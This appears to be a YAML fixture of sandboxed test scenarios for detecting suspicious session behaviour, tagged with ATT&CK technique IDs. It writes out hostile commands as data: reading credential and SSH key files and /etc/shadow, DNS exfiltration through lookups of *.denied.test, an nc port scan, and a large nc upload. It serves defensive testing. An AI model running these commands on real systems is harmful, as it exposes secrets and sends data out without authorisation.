# Sessions that give themselves away by what they do. README.md explains the keys. The network is
# the tests' own, with no route out.

hidden-files-and-denied-hosts:
  level: medium
  before: put .env PASSWORD=made-up; put .netrc 'machine example.com password made-up'
  script: |
    cat .env .netrc || true
    for host in denied.test other.test api.example.com; do curl -sm 5 https://$host/ || true; done

search-for-credentials:
  technique: T1552.001
  before: for each in .aws/credentials .kube/config id_ed25519 prod.tfstate; do put $each made-up; done
  script: cat .aws/credentials .kube/config id_ed25519 prod.tfstate || true

password-file-read:
  technique: T1003.008
  script: sudo cat /etc/shadow >/dev/null

data-in-names:
  technique: T1048.003
  script: for each in 1 2 3 4 5 6; do getent hosts 6d616465207570$each.denied.test || true; done

port-scan:
  technique: T1046
  script: nc -zw 1 192.0.2.20 20-30 80 443 || true

large-upload:
  technique: T1048
  allow: ["allowed.test:22", "via:192.0.2.0/24"]
  script: head -c 200M /dev/zero | nc -N allowed.test 22 | grep 209715200
